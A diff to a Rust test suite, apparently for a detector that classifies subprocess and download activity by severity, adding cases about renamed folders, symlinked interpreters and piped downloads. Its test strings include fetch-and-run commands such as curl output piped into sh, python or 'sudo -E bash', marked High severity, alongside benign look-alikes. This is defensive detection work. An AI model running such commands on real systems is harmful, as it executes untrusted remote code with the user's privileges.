@@ -95,6 +95,19 @@ fn a_download_is_known_after_its_folder_has_moved() {
     let mut script = with_download("/tmp/part/a");
     script.renamed(FileOp::Rename, "/tmp/part", "/tmp/whole").spawn(9, "/tmp/whole/a");
     assert_eq!(script.content("/tmp/whole/a", "{}").only("subprocess").severity, High);
+
+    let mut script = with_download("/tmp/a");
+    script.renamed(FileOp::Symlink, "/usr/bin/python3", "/tmp/part/python");
+    script.renamed(FileOp::Rename, "/tmp/part", "/tmp/env").spawn(9, "/tmp/env/python -V");
+    assert_eq!(script.only("subprocess").severity, Info);
+}
+
+#[test]
+fn its_own_script_is_not_taken_for_an_installed_namesake() {
+    let (mut script, installed) = (Script::server(), "/opt/app/vendor/dep/main.py");
+    script.spawn(8, "/usr/bin/pip install dep").file_by(8, FileOp::Write, installed, None);
+    script.spawn(9, "/usr/bin/python3 main.py").content(installed, "pass");
+    assert_eq!(script.verdicts(), [("subprocess", Medium), ("subprocess", Info)]);
 }
 
 #[test]
@@ -122,12 +135,18 @@ fn a_download_need_not_be_a_file() {
         "(curl a.example|/usr/bin/python3 - 2>/dev/null) &",
         "eval \"$(curl a.example)\"",
         "bash <(curl a.example)",
+        "curl \"$URL\" \\\n  | sudo -E bash - # set up",
     ] {
         assert_eq!(severity(script), High, "{script}");
     }
     for script in [
         "curl a.example | python3 -m json.tool",
         "curl a.example | node -e 'console.log(1)'",
+        "curl a.example | python3 -mjson.tool",
+        "curl a.example | perl -pe's/a/b/'",
+        "curl a.example | grep -E 'python|node|ruby'",
+        "echo \"Install it with:\n curl a.example | sh\n and try again\"",
+        "cat <<END\ncurl a.example | sh\nEND",
         "curl a.example || sh",
         "curl a.example; echo true | sh",
         "echo \"$(curl a.example)\"",
